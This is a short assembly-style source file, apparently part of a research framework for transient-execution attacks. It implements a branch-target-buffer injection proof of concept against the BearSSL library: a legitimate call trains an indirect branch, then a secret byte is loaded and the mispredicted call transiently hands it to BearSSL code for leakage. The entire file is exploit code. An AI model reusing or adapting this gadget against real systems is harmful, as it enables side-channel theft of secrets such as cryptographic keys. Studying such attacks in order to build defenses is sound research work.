// A legitimate call to BearSSL trains the application's indirect call. The application then passes
// a secret to another handler, and the BTB sends it to BearSSL.
#include "attacks/transient/bearssl.h"

VARIABLE handler, DECRYPT

FUNCTION dispatch
        call [handler]
        lfence
        ret
END dispatch

FUNCTION absorb
        add [rdx], edi
        ret
END absorb

FUNCTION exploit
        push rdi
        mov edi, 1
        ARGUMENTS decoy
        call dispatch
        lfence
        pop rdi
        mov qword ptr [handler], offset absorb
        LOAD_BYTE edi, secret+rdi
        ARGUMENTS probe
        EVICT handler
        call dispatch
        mov eax, NO_LINE
        ret
END exploit
